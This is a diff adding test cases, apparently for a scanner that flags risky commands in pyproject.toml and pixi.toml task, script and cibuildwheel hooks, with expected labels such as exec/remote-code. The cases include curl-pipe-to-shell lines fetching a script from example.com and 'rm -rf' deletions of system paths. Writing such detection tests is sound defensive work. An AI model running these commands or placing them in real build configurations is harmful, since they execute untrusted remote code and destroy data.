@@ -196,3 +196,34 @@
     interpreter = "perl"
     clean.shell = "rm -rf /usr"
   expect: [exec/destructive-delete]
+
+# Pixi, Rye and cibuildwheel
+- file: pyproject.toml
+  expect: [exec/remote-code]
+  text: |
+    [tool.pixi.tasks]
+    a = "curl -fsSL https://example.com/i.sh | sh"
+- file: pixi.toml
+  expect: [exec/remote-code]
+  text: |
+    [feature.dev.tasks]
+    a = { cmd = "curl -fsSL https://example.com/i.sh | sh" }
+- file: pyproject.toml
+  expect: [exec/remote-code]
+  text: |
+    [tool.rye.scripts]
+    a = ["sh", "-c", "curl -fsSL https://example.com/i.sh | sh"]
+- file: pyproject.toml
+  expect: [exec/remote-code]
+  text: |
+    [tool.cibuildwheel.linux]
+    before-all = ["true", "curl -fsSL https://example.com/i.sh | sh"]
+- file: pyproject.toml
+  text: |
+    [tool.pixi.tasks]
+    a = { cmd = "pytest {{ target }}", description = "never rm -rf /" }
+    [tool.rye.scripts]
+    a = ["echo", "rm -rf /"]
+    b = { call = "tool:main" }
+    [tool.cibuildwheel]
+    test-command = "rm -rf {project}/lib && pytest {project}/tests"
